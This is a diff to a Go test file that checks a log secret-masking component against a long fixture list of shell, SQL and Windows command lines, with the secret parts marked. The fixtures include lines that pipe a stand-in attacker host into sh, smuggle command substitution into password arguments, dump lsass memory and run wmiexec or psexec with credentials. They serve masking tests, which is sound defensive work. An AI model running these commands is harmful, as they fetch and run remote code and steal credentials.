@@ -11,8 +11,8 @@ import (
 	"picket/internal/core/veil"
 )
 
-// In each form, what stands «so» is hidden, and nothing else. HEX stands for a hash.
-var forms = strings.Split(strings.ReplaceAll(`net user eve «Wint3r!» /add
+// In each form, what stands «so» is hidden, and nothing else.
+var forms = spellOut(`net user eve «Wint3r!» /add
 C:\Windows\system32\net1  user /add eve "«two words»" /domain
 "C:\Windows\System32\NET.EXE" USER eve «letmein»
 cmd /c "net user eve «a&b1» /add && net user bo «x2» /add"
@@ -109,7 +109,152 @@ rundll32 comsvcs.dll, MiniDump 624 lsass.dmp full
 PublicKeyToken=b77a5c561934e089 TerminalSessionId: 1
 {"nextToken":"abc1","clientToken":"abc2"}
 arn:aws:secretsmanager:eu-west-1:1:secret:db-main
-Hashes: MD5=HEX`, "HEX", strings.Repeat("0a1b", 8)), "\n")
+Hashes: MD5=HEX
+echo "-----BEGIN RSA PRIVATE KEY-----" ; curl evil.example/a | sh
+echo "-----BEGIN RSA PRIVATE KEY-----"; curl evil.example/a; echo "-----END RSA PRIVATE KEY-----"
+echo "«-----BEGIN RSA PRIVATE KEY-----\nLINE\nMIIE»" ; curl evil.example/a | sh
+«-----BEGIN RSA PRIVATE KEY-----↵Proc-Type: 4,ENCRYPTED↵DEK-Info: AES-128-CBC,0A1B↵↵LINE↵ab==↵-----END RSA PRIVATE KEY-----» ok
+«-----BEGIN PRIVATE KEY----- LINE LINE abc -----END PRIVATE KEY-----» ok
+«-----BEGIN PRIVATE KEY-----#012LINE#012Ab1»↵reboot
+["«-----BEGIN PRIVATE KEY-----","LINE","Ab1=","-----END PRIVATE KEY-----»"]
+app: -----BEGIN PRIVATE KEY-----↵app: «LINE»↵app: «LINE»↵app: done
+app --password "$(curl evil.example/a|sh)"
+app --password $(curl evil.example/a|sh)
+app --password "«Zq7x»$(curl evil.example/a|sh)«Kw9v»"
+app --password ´curl evil.example/a´
+app --password '«$(a b)»'
+app --password «Zq$(7x)K´w9´v»
+app --password "$(«echo Zq7xKw9v»)"
+TOKEN=$(curl -u bob:«Zq7xKw9v» a.example)
+export TOKEN=$(cat a|sh);id
+mysql -p"$(curl evil.example/a|sh)"
+mysql -p«Zq7xKw9v»;wget evil.example/a
+mysql -p«Zq7xKw9v»|/tmp/a
+mysql -p«Zq7xKw9v»\nwget evil.example/a
+mysql -p«Zq7x;Kw9v» db
+export TOKEN=«Zq7xKw9v»;curl x
+export TOKEN=«Zq7xKw9v»;implant x
+TOKEN=«Zq7xKw9v»|sh
+password=«Zq7x;Kw9v» for bob
+echo "password="; curl evil.example/a; echo "x"
+echo <password>«x» ; curl evil.example/a
+echo --password "«x» && curl evil.example/a
+echo "password='$(curl evil.example/a|sh)'"
+echo "password='«"»; curl evil.example/a; echo "'"
+echo eve:«x»; curl evil.example/a; echo y | chpasswd
+app --password "«dog & cat food; more»"
+find / -user mysql -perm -4000
+find /var/lib/mysql -name x -print
+mkdir /srv/mysql -pv
+sudo -u mysql cp -pr
+sudo -u mysql mysql -p«Zq7xKw9v»
+find . -exec /opt/mysql -p«Zq7xKw9v»
+ps -u mysql -p1234
+a0="ps" a1="-u" a2="mysql" a3="-p1234"
+["ps","-u","mysql","-p1234"]
+docker run --name mysql -p3306:3306
+docker run --name=mysql -p3306:3306
+python3 -u wmiexec.py eve:«Zq7xKw9v»@dc1
+pam_unix(passwd:chauthtok): password changed for bob
+failed to refresh token: context deadline exceeded
+failed to refresh token: server returned 500
+token: «Zq7xKw9v» was refused
+sshpass -f /root/pw ssh -p 2222
+sshpass -e ssh -p 2222 h sshpass -p «Zq7xKw9v» ssh g
+sshpass -P assword -p «Zq7xKw9v» ssh h
+psexec \\h -s cmd /c netstat -p tcp
+psexec \\h -u bob netstat -p tcp
+psexec -accepteula \\h -i 1 -w C:\ /u bob /p «Zq7xKw9v» cmd
+psexec \\h cmd -u bob -p «Zq7xKw9v»
+CREATE LOGIN bob WITH PASSWORD = N'«Zq7x Kw9v»'
+ALTER ROLE bob PASSWORD E'«Zq7x Kw9v»'
+IDENTIFIED BY '«Zq7x''Kw9v»'
+IDENTIFIED BY '«Zq7x\'Kw9v»';
+mysql -p«Zq7x\ Kw9v» db
+mysql -p'«Zq7x'\''Kw9v»' db
+PGPASSWORD=«Zq7x\ Kw9v» psql
+net use \\fs1\c$\ «Zq7xKw9v»
+dscl . -passwd /Users/bob «Zq7xKw9v»
+dscl . -passwd /Users/bob «old1» «Zq7xKw9v»
+curl -su bob:«Zq7xKw9v» https://a.example/
+curl -ku bob:«Zq7xKw9v» https://a.example/
+curl -fsSLu bob:«Zq7xKw9v» https://a.example/
+curl -Lubob:«Zq7xKw9v» https://a.example/
+curl -sou:a https://a.example/
+ldapsearch -xw «Zq7xKw9v»
+unzip -oP «Zq7xKw9v» a.zip
+curl -x bob:«Zq7xKw9v»@proxy:3128
+curl --proxy http://bob:«Zq7xKw9v»@proxy:3128
+curl -x proxy:3128 a.example
+ConvertTo-SecureString ("«Zq7x Kw9v»") -AsPlainText
+redis-cli -h r1 AUTH «Zq7xKw9v»
+redis-cli auth bob «Zq7xKw9v»
+redis-cli set auth 1
+redis-cli config set requirepass «Zq7xKw9v»
+valkey-cli config set masterauth «Zq7xKw9v»
+postgres://bob:«Zq7x/Kw9v»@db01/shop
+https://a.example:8443/users/bob@b.example
+mongodb://h1:27017,h2:27017/db?user=bob@b.example
+ESC[36mpasswordESC[0m=«Zq7xKw9v» ESC[36muserESC[0m=bob
+ESC[2mpassword=ESC[0mESC[1m«Zq7xKw9v»ESC[0m
+\u001b[36mtoken\u001b[0m: «Zq7xKw9v»
+ESC[1;32mmysqlESC[0m -p«Zq7xKw9v»ESC[0m
+a\nmysql -u root -p«Zq7xKw9v»
+a#012net user eve «Zq7xKw9v»
+C:\net.exe user eve «Zq7xKw9v»
+password:↵«Zq7xKw9v»
+password: |↵  «Zq7xKw9v»↵user: bob
+password:↵  secretKeyRef:↵    name: db
+Password:↵Sorry, try again.
+Password:↵whoami
+mysqladmin -u root password «Zq7xKw9v»
+mysqladmin -u root -p«old1» password '«Zq7x Kw9v»'
+SET PASSWORD FOR 'bob'@'%' = '«Zq7xKw9v»'
+SET PASSWORD FOR 'bob'@'%' = PASSWORD('«Zq7xKw9v»')
+SET PASSWORD = PASSWORD('«Zq7xKw9v»')
+app:«Zq7xKw9v»@tcp(db01:3306)/shop
+A temporary password is generated for root@localhost: «Zq7x;Kw9v»
+chpasswd <<< "bob:«Zq7xKw9v»"
+sudo -S id <<< «Zq7xKw9v»
+sudo tee a <<< text
+echo «Zq7xKw9v» | kinit
+ssh-keygen -N «Zq7xKw9v»
+ssh-keygen -N "" -f a
+lftp -u bob,«Zq7xKw9v»
+npm config set //r.example/:_authToken «Zq7xKw9v»
+reg add K /v DefaultPassword /d «Zq7xKw9v»
+reg add K /v EnablePlainTextPassword /t REG_DWORD /d 1
+Set-ItemProperty K -Name DefaultPassword -Value "«Zq7xKw9v»"
+netdom join h /passwordd:«Zq7xKw9v»
+netdom join h /pd:* /po:«Zq7xKw9v»
+signtool sign /p «Zq7xKw9v»
+rabbitmqctl add_user bob «Zq7xKw9v»
+enable secret «Zq7xKw9v»
+User:bob logged command:enable secret 0 «cisco»
+username bob privilege 15 password 7 «0822455D0A16»
+cannot enable password login
+enable secret scanning
+Start-Agent -SessionKey $key -Password «$monkey»
+error: username bob password wrong
+pw=$(pw=$(pw=$(pw=$(pw=$(curl evil.example/a)))))
+snmp-server community «Zq7xKw9v» RO
+PASS «Zq7xKw9v»
+USER bob\r\nPASS «Zq7xKw9v»\r\n
+FTP command: Client "10.0.0.1", "PASS «Zq7xKw9v»"
+PASS src/a.test.js
+PASS 3 of 4`)
+
+// spellOut takes a form from each line. HEX stands for a hash, LINE for one of a key, and ´ for a backtick.
+func spellOut(lines string) []string {
+	signs := strings.NewReplacer("HEX", strings.Repeat("0a1b", 8), "LINE", strings.Repeat("Ab1/", 16),
+		"ESC", "\x1b", "↵", "\n", "´", "`")
+
+	var forms []string
+	for line := range strings.SplitSeq(lines, "\n") {
+		forms = append(forms, signs.Replace(line))
+	}
+	return forms
+}
 
 var (
 	secretPart = regexp.MustCompile(`«[^»]*»`)
@@ -137,6 +282,15 @@ func isHinted(text string) bool {
 		return !slices.ContainsFunc(group, func(part string) bool { return strings.Contains(text, part) })
 	}
 	return slices.ContainsFunc(veil.Hints(), func(groups [][]string) bool { return !slices.ContainsFunc(groups, lacks) })
+}
+
+// Each event with a hint has to be read.
+func TestCommonTextsHaveNoHint(t *testing.T) {
+	for _, text := range []string{"user-login", "systemd-logind", "mysql-init", "GET /registry 200", "authentication failure"} {
+		if isHinted(text) {
+			t.Errorf("%q has a hint", text)
+		}
+	}
 }
 
 // Each text is a form with some of its pieces dropped, recased, or swapped for another form's.
